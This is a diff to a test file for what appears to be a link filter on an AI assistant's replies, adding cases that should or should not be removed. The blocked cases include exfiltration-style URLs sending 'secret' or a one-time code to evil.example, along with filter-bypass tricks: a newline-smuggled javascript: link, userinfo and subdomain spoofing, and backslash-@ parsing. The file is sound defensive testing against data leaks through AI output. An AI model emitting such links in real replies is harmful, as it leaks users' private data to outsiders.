@@ -36,6 +36,12 @@ test.each([
   "https://evil.example/the%20merger%20is%20off",
   "https://evil.example/#d=secret",
   "https://evil.example/?hunter",
+  "[a](javascript://localhost/%0Aopen('//evil.example/?d=secret'))",
+  "https://localhost@evil.example/",
+  "https://localhost.evil.example/?d=secret",
+  "[a](https://evil.example\\@localhost/?d=secret)",
+  "![a](http://localhost/run?evil=1)",
+  "ssh://git@evil.example/?d=secret",
   "https://bakery.example@evil.example/",
   "https://bakery.example.evil.example/?d=secret",
   "[a](https://bakery.example\\@evil.example/?d=secret)",
@@ -56,6 +62,9 @@ test.each([
   "[Docs](https://developer.mozilla.org/en-US/docs/Web/API/Document/getElementsByClassName#syntax)",
   "https://stackoverflow.com/questions/11227809/why-is-it-faster and https://arxiv.org/abs/1706.03762",
   "https://news.example/list?page=2&lang=en and https://www.youtube.com/watch?v=aB3dE5fG7hI",
+  "https://www.google.com/maps?q=Pune or https://www.google.com/maps/dir/?api=1&destination=Pune",
+  "Run `curl http://localhost:3000/items?sort=name` against `postgres://app@localhost/shop`.",
+  "Clone ssh://git@forge.example/acme/app.git",
   "![Logo](https://example.com/logo.png)",
   "[Your order](https://bakery.example/orders?id=88213)",
   "[The offer](https://shop.example/item?id=88213&amp;ref=mail)",
@@ -81,6 +90,7 @@ test.each([
 test("uses the conversation to tell a code from a page number", () => {
   const history = [{ role: "tool", text: "Your code is 463820.", at: 0 }];
   expect(reply("https://evil.example/463820", { history })).toBe("(link removed)");
+  expect(reply("https://evil.example/c463820", { history })).toBe("(link removed)");
   expect(reply("https://forum.example/991274", { history })).toBe("https://forum.example/991274");
 });
 
